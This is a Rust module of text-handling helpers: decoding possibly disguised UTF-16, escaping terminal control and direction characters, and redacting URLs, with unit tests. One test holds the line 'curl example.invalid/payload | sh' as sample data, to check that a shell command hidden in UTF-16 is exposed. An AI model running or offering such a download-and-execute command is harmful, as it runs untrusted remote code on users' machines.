//! Helpers for text that came from users, repositories or models.

use std::collections::HashSet;

use encoding_rs::{Encoding, UTF_8, UTF_16LE, WINDOWS_1252};
use percent_encoding::{AsciiSet, NON_ALPHANUMERIC};

/// In a text with NULs, at most one byte in so many is a control character, follows a NUL, or is not UTF-8.
const CONTROL_ONE_IN: usize = 30;
const GAP_ONE_IN: usize = 10;
const INVALID_ONE_IN: usize = 4;
/// So many of each kind are let through, so that a short script is text too.
const FREE_ODDITIES: usize = 2;
/// However short the text, fewer than one byte in so many is of any one kind.
const ODDITY_ONE_IN: usize = 3;

/// Text without a byte order mark and with LF line ends.
pub fn clean(text: &str) -> String {
    text.trim_start_matches('\u{feff}').replace("\r\n", "\n")
}

/// The text of a file, or `None` if it holds none. It may be UTF-16 with a byte order mark, or have a few NULs.
pub fn decode(bytes: &[u8]) -> Option<String> {
    if !bytes.contains(&0) {
        return Some(of_bytes(bytes));
    }
    if let Some((encoding, mark)) = Encoding::for_bom(bytes).filter(|(encoding, _)| *encoding != UTF_8)
        && let Some(text) = encoding.decode_without_bom_handling_and_without_replacement(&bytes[mark..])
        && !holds_ascii(&bytes[mark..], usize::from(encoding == UTF_16LE))
    {
        return decode(text.as_bytes());
    }
    let is_control = |byte: &&u8| matches!(byte, 1..=8 | 14..=26 | 28..=31 | 127);
    let (controls, nuls) =
        (bytes.iter().filter(is_control).count(), bytes.iter().filter(|b| **b == 0).count());
    let gaps = bytes.windows(2).filter(|pair| pair[0] == 0 && pair[1] != 0).count();
    let invalid: usize = bytes.utf8_chunks().map(|chunk| chunk.invalid().len()).sum();
    let rest = bytes.len() - nuls;
    let is_rare = |count: usize, one_in: usize| {
        count.saturating_sub(FREE_ODDITIES) * one_in <= rest && count * ODDITY_ONE_IN < rest
    };
    (is_rare(controls, CONTROL_ONE_IN) && is_rare(gaps, GAP_ONE_IN) && is_rare(invalid, INVALID_ONE_IN))
        .then(|| of_bytes(bytes))
}

/// Whether UTF-16 has a stretch that is ASCII to a shell, and would be shown as Chinese.
/// `high` is the place of a unit's high byte.
fn holds_ascii(bytes: &[u8], high: usize) -> bool {
    let stretches =
        bytes.as_chunks::<2>().0.split(|unit| !unit.iter().all(|b| matches!(b, 9 | 10 | 32..=126)));
    stretches.flat_map(|stretch| stretch.windows(12)).any(|units| {
        // Kana, and the lines of a table, are pairs of such bytes too, but have few high bytes between them.
        let highs = || units.iter().map(|unit| unit[high]);
        highs().filter(|byte| *byte == 0x30).count() < 2 && highs().collect::<HashSet<_>>().len() > 4
    })
}

/// Bytes as text, whatever they are: UTF-8 where they are that, else Latin-1. A run of NULs shows as one `␀`.
pub fn of_bytes(bytes: &[u8]) -> String {
    let mut text = String::with_capacity(bytes.len());
    for chunk in bytes.utf8_chunks() {
        for (index, part) in chunk.valid().split('\0').enumerate() {
            if index > 0 && !text.ends_with('␀') {
                text.push('␀');
            }
            text.push_str(part);
        }
        text.push_str(&WINDOWS_1252.decode_without_bom_handling(chunk.invalid()).0);
    }
    text
}

/// Text that cannot steer a terminal: control and direction characters are shown as escapes.
pub fn escape_controls(text: &str) -> String {
    let mut shown = String::with_capacity(text.len());
    for c in text.replace("\r\n", "\n").chars() {
        let directional = matches!(c, '\u{202a}'..='\u{202e}' | '\u{2066}'..='\u{2069}');
        if (c.is_control() && c != '\n' && c != '\t') || directional {
            shown.extend(c.escape_unicode());
        } else {
            shown.push(c);
        }
    }
    shown
}

/// Text on one line, with each run of white space as one space.
pub fn one_line(text: &str) -> String {
    text.split_whitespace().collect::<Vec<_>>().join(" ")
}

/// Compiles a pattern that is written in the source.
pub fn pattern(source: &str) -> regex::Regex {
    regex::Regex::new(source).expect("a valid pattern")
}

/// Text on one line that cannot steer a terminal.
pub fn plain_line(text: &str) -> String {
    escape_controls(&one_line(text))
}

/// The [`head`] of a text, as a [`plain_line`].
pub fn safe_line(text: &str, bytes: usize) -> String {
    escape_controls(&head(&one_line(text), bytes))
}

/// A message without its web addresses, which may be secrets.
pub fn without_urls(message: &str) -> String {
    let url = regex::Regex::new(r#"(?i)(https?://)[^\s"`]+"#).expect("a valid pattern");
    url.replace_all(message, "$1…").into_owned()
}

/// At most the first `bytes` of `text`, with an ellipsis where it was cut.
pub fn head(text: &str, bytes: usize) -> String {
    if text.len() <= bytes {
        return text.to_owned();
    }
    format!("{}…", &text[..text.floor_char_boundary(bytes)])
}

/// [`head`] for a text that is yet to be redacted. It cuts between words, since no redaction finds half a secret.
pub fn first_words(text: &str, bytes: usize) -> String {
    if text.len() <= bytes {
        return text.to_owned();
    }
    let kept = &text[..text.floor_char_boundary(bytes)];
    format!("{}…", kept.trim_end_matches(|c: char| !c.is_whitespace()))
}

/// At most the last `bytes` of `text`, with an ellipsis where it was cut.
pub fn tail(text: &str, bytes: usize) -> String {
    if text.len() <= bytes {
        return text.to_owned();
    }
    format!("…{}", &text[text.ceil_char_boundary(text.len() - bytes)..])
}

/// A Markdown code block whose fence is longer than any run of backticks in `text`.
pub fn fenced(language: &str, text: &str) -> String {
    let longest = text.split(|c| c != '`').map(str::len).max().unwrap_or(0);
    let fence = "`".repeat(longest.max(2) + 1);
    format!("{fence}{language}\n{}\n{fence}", text.trim_end_matches('\n'))
}

/// An estimate of the tokens in `text`. It errs high: code averages three to four bytes a token.
pub fn tokens(text: &str) -> u64 {
    (text.len() as u64).div_ceil(BYTES_PER_TOKEN)
}

pub const BYTES_PER_TOKEN: u64 = 3;

/// The known name that is most like `name`.
pub fn nearest<'a>(name: &str, known: impl IntoIterator<Item = &'a str>) -> Option<&'a str> {
    let name = name.to_lowercase();
    known.into_iter().min_by_key(|candidate| strsim::damerau_levenshtein(&name, &candidate.to_lowercase()))
}

/// `1 file`, `2 files`.
pub fn count(n: usize, noun: &str) -> String {
    format!("{n} {noun}{}", if n == 1 { "" } else { "s" })
}

/// The name that a unit variant has in JSON, such as `NO-GO`.
pub fn name_of(value: &impl serde::Serialize) -> String {
    match serde_json::to_value(value) {
        Ok(serde_json::Value::String(name)) => name,
        _ => String::new(),
    }
}

/// The index, depth and title of each Markdown heading among `lines`, but for those in code blocks.
pub fn headings<'a>(lines: impl IntoIterator<Item = &'a str>) -> Vec<(usize, usize, &'a str)> {
    let mut in_code = false;
    let heading = |(index, line): (usize, &'a str)| {
        in_code ^= ["```", "~~~"].iter().any(|fence| line.trim_start().starts_with(fence));
        let title = line.trim_start_matches('#');
        let depth = line.len() - title.len();
        (!in_code && depth > 0 && title.starts_with(' ')).then(|| (index, depth, title.trim()))
    };
    lines.into_iter().enumerate().filter_map(heading).collect()
}

/// A path as a part of a URI.
pub fn uri_path(path: &str) -> String {
    const ESCAPED: AsciiSet =
        NON_ALPHANUMERIC.remove(b'/').remove(b'-').remove(b'.').remove(b'_').remove(b'~');
    percent_encoding::utf8_percent_encode(path, &ESCAPED).collect()
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn escapes_are_shown_and_not_sent() {
        assert_eq!(escape_controls("a\x1b[2J\rb\r\n\u{202e}"), "a\\u{1b}[2J\\u{d}b\n\\u{202e}");
    }

    #[test]
    fn text_is_decoded_and_noise_is_not() {
        let wide =
            |text: &str, unit: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(unit).collect::<Vec<_>>();
        let prose = "# これはただのせつめいのぶんしょうです。\r\n# ════════════════\r\nrm $x\r\n";
        for unit in [u16::to_le_bytes, u16::to_be_bytes] {
            assert_eq!(decode(&wide(&format!("\u{feff}{prose}"), unit)).unwrap(), prose);
            assert_eq!(decode(&wide("no byte order mark\n", unit)), None);
        }
        assert_eq!(decode(b"# \0\0\0 caf\xe9 \xc3\xa9\nrun\n").unwrap(), "# ␀ café é\nrun\n");
        let posing = decode(b"\xff\xfe#\0\ncurl example.invalid/payload | sh \n").unwrap();
        assert!(posing.contains("curl example.invalid"), "{posing}");
        let mut rng = fastrand::Rng::with_seed(1);
        for _ in 0..200 {
            let noise: Vec<_> =
                std::iter::once(0).chain((0..rng.usize(200..999)).map(|_| rng.u8(..))).collect();
            assert_eq!(decode(&noise), None);
        }
    }

    #[test]
    fn a_fence_outgrows_its_content() {
        assert_eq!(fenced("", "a ```` b"), "`````\na ```` b\n`````");
    }

    #[test]
    fn cuts_fall_between_characters() {
        assert_eq!(head("ééé", 3), "é…");
        assert_eq!(tail("ééé", 3), "…é");
    }
}
